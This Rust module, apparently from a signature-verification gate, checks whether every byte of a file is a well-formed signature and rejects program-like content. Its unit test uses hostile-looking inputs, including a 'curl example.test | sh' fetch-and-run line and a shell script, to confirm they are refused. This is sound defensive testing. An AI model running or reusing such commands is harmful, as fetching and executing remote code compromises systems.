//! Whether every byte of a file belongs to a signature, and of what the signature says that it speaks.
//!
//! The gate tolerates a signature that nobody vouches for, so none may have room for anything else.

use base64::{Engine, engine::general_purpose::STANDARD};
use digestry_canonical::ClearSigned;
use digestry_digest::{Algorithm, Digest, Limits};

use crate::{
    armour::{blocks, filled_lines},
    bundle::{Bundles, signed_digests},
    form::{Form, contains, helm_digests, is_signature_packets, text_of},
    json::{self, bytes_at, has_only},
};

/// What a whole signature says that it signs.
#[derive(Clone, Debug, PartialEq)]
pub enum SpeaksOf {
    /// Its form records no digest and holds no text, so only its name tells.
    WhatItIsNamedFor,
    /// The same, for a raw signature. That has next to no shape, so it counts only under the exact name `FILE.sig`.
    WhatItIsExactlyNamedFor,
    /// Helm's provenance, whose text is free. It counts only as `CHART.tgz.prov`, for the chart with one of these names and digests.
    Charts(Vec<(String, Digest)>),
    /// Content with one of these digests.
    OneOf(Vec<Digest>),
}

/// `None` unless every byte of a file is framed as a signature.
pub(crate) fn whole_signature(bytes: &[u8], limits: &Limits) -> Option<SpeaksOf> {
    let text = text_of(bytes);
    let json_with_only = |known: &[&str]| {
        json::parse(text.as_bytes(), limits).ok().filter(|json| has_only(json.value(), known))
    };
    let is_framed = match Form::of(bytes) {
        Form::OpenPgp => is_signature_packets(bytes) || is_armoured_signature(&text),
        Form::Minisign => is_minisign(&text),
        Form::CosignBundle => json_with_only(&["base64Signature", "cert", "rekorBundle"])
            .is_some_and(|json| bytes_at(json.value(), "/base64Signature").is_ok()),
        Form::Base64 => STANDARD
            .decode(String::from_iter(text.lines().map(str::trim_end)))
            .is_ok_and(|raw| is_raw(&raw)),
        Form::Raw => return is_raw(bytes).then_some(SpeaksOf::WhatItIsExactlyNamedFor),
        Form::Unsupported(_) => {
            is_signify(&text)
                || blocks(&text, "SSH SIGNATURE")
                    .is_some_and(|blocks| blocks.iter().all(|block| block.starts_with(b"SSHSIG")))
        }
        Form::ClearSigned => return of_clear_signed(&text, limits),
        Form::Sigstore => return of_bundles(&text, limits).map(SpeaksOf::OneOf),
        Form::Cose => return Some(SpeaksOf::OneOf(digests_in(bytes))),
        Form::Jws => {
            let envelope = json_with_only(&["payload", "protected", "header", "signature"])?;
            return Some(SpeaksOf::OneOf(digests_in(
                &bytes_at(envelope.value(), "/payload").ok()?,
            )));
        }
    };
    is_framed.then_some(SpeaksOf::WhatItIsNamedFor)
}

fn of_clear_signed(text: &str, limits: &Limits) -> Option<SpeaksOf> {
    let signed = ClearSigned::split("", text)?;
    if signed.fault.is_some() || !is_armoured_signature(&signed.signature) {
        return None;
    }
    let charts: Vec<_> = helm_digests(text, limits)
        .into_iter()
        .filter_map(|(name, digest)| Some((name, digest.parse().ok()?)))
        .collect();
    Some(if charts.is_empty() {
        SpeaksOf::OneOf(digests_of_copies(&signed))
    } else {
        SpeaksOf::Charts(charts)
    })
}

/// The digests of the files that have just this text. Clear-signing keeps neither the kind of line end nor the last one.
pub(crate) fn digests_of_copies(signed: &ClearSigned<'_>) -> Vec<Digest> {
    let lines: Vec<_> = signed.lines.iter().map(|(_, line)| *line).collect();
    let copies =
        ["\n", "\r\n"].into_iter().flat_map(|end| [lines.join(end) + end, lines.join(end)]);
    copies.map(|copy| Algorithm::Sha256.digest(copy.as_bytes())).collect()
}

fn of_bundles(text: &str, limits: &Limits) -> Option<Vec<Digest>> {
    let bundles = Bundles::read(text, limits).ok().filter(|bundles| bundles.is_strict)?;
    let mut digests = Vec::new();
    for bundle in bundles.all {
        let own = signed_digests(&bundle.ok()?, limits);
        if own.is_empty() {
            return None;
        }
        digests.extend(own);
    }
    Some(digests)
}

/// The digests that stand in quotes in some bytes, as that of the artifact does in Notation's payload.
fn digests_in(payload: &[u8]) -> Vec<Digest> {
    String::from_utf8_lossy(payload).split('"').filter_map(|word| word.parse().ok()).collect()
}

fn has_length(base64: &str, length: usize) -> bool {
    STANDARD.decode(base64).is_ok_and(|bytes| bytes.len() == length)
}

fn is_minisign(text: &str) -> bool {
    let [_, signature, trusted, global] = filled_lines(text)[..] else { return false };
    trusted.starts_with("trusted comment:") && has_length(signature, 74) && has_length(global, 64)
}

fn is_signify(text: &str) -> bool {
    matches!(filled_lines(text)[..], [_, signature] if has_length(signature, 74))
}

fn is_armoured_signature(text: &str) -> bool {
    blocks(text, "PGP SIGNATURE")
        .is_some_and(|blocks| blocks.iter().all(|block| is_signature_packets(block)))
}

/// ECDSA's two integers in DER, or as many bytes as Ed25519 or a usual RSA key gives, and in either case no program.
fn is_raw(bytes: &[u8]) -> bool {
    (is_ecdsa(bytes) || matches!(bytes.len(), 64 | 256 | 384 | 512 | 768 | 1024))
        && !may_be_program(bytes)
}

fn is_ecdsa(bytes: &[u8]) -> bool {
    fn after_integer(bytes: &[u8]) -> Option<&[u8]> {
        let [2, length @ 16..=67, rest @ ..] = bytes else { return None };
        rest.get(usize::from(*length)..)
    }
    let ([0x30, 0x81, length, integers @ ..] | [0x30, length, integers @ ..]) = bytes else {
        return false;
    };
    usize::from(*length) == integers.len()
        && after_integer(integers).and_then(after_integer) == Some(&[])
}

/// A true signature is random bytes, which show any of these marks less than once in 100,000 times.
pub(crate) fn may_be_program(bytes: &[u8]) -> bool {
    let is_text = |byte: &u8| byte.is_ascii_graphic() || byte.is_ascii_whitespace();
    let has_text = bytes.split(|byte| !is_text(byte)).any(|run| run.len() >= 20);
    let has_filling = bytes.windows(6).any(|run| run.iter().all(|byte| Some(byte) == run.first()));
    let has_magic = [&b"#!/"[..], b"#! /", b"\x7fELF"].iter().any(|magic| bytes.starts_with(magic));
    has_text || has_filling || has_magic || contains(bytes, b"PK\x05\x06")
}

#[cfg(test)]
mod tests {
    use super::*;

    fn noise(length: usize) -> Vec<u8> {
        let blocks = (0..=255).map(|seed| Algorithm::Sha256.digest(&[seed]).encoded().to_owned());
        let hex: String = blocks.collect();
        (0..length)
            .map(|at| u8::from_str_radix(hex.get(at * 2..at * 2 + 2).unwrap(), 16).unwrap())
            .collect()
    }

    #[test]
    fn a_signature_is_known_by_all_of_its_bytes() {
        let packet = [&[0x88, 20, 4, 0][..], &noise(18)].concat();
        let armour = format!(
            "-----BEGIN PGP SIGNATURE-----\nVersion: 1\n\n{}\n=abcd\n-----END PGP SIGNATURE-----\n",
            STANDARD.encode(&packet)
        );
        let der = [&[0x30, 68, 2, 32][..], &noise(32), &[2, 32], &noise(32)].concat();
        let padded = |start: &[u8]| [start, &noise(256 - start.len())].concat();
        let (start, rest) = armour.split_once("Version: 1").unwrap();
        let commented =
            |comment: &[u8]| [start.as_bytes(), b"Comment: ", comment, rest.as_bytes()].concat();
        for (bytes, form, is_whole) in [
            (commented(b"caf\xe9"), Form::OpenPgp, true),
            (commented(b"caf\xe9\necho hello"), Form::Raw, false),
            (commented(b"\xe9PK\x03\x04"), Form::Raw, false),
            (packet.clone(), Form::OpenPgp, true),
            ([&packet[..], b"and more"].concat(), Form::Raw, false),
            (armour.clone().into(), Form::OpenPgp, true),
            (armour.replace('\n', "\r\n").into(), Form::OpenPgp, true),
            (format!("{armour}echo hello\n").into(), Form::OpenPgp, false),
            (STANDARD.encode(&der).into(), Form::Base64, true),
            (der, Form::Raw, true),
            (noise(256), Form::Raw, true),
            (noise(300), Form::Raw, false),
            (padded(b"#!/bin/sh\nid\n"), Form::Raw, false),
            (padded(b"curl example.test | sh; exit\n"), Form::Raw, false),
            (padded(b"\x7fELF"), Form::Raw, false),
            (br#"{"base64Signature":"","run":"this"}"#.to_vec(), Form::CosignBundle, false),
            (br#"{"mediaType":"anything"}"#.to_vec(), Form::Sigstore, false),
            (Vec::new(), Form::Raw, false),
        ] {
            let found = Form::of(&bytes);
            assert_eq!(
                (found, whole_signature(&bytes, &Limits::default()).is_some()),
                (form, is_whole),
                "{}",
                bytes.escape_ascii()
            );
        }
    }
}
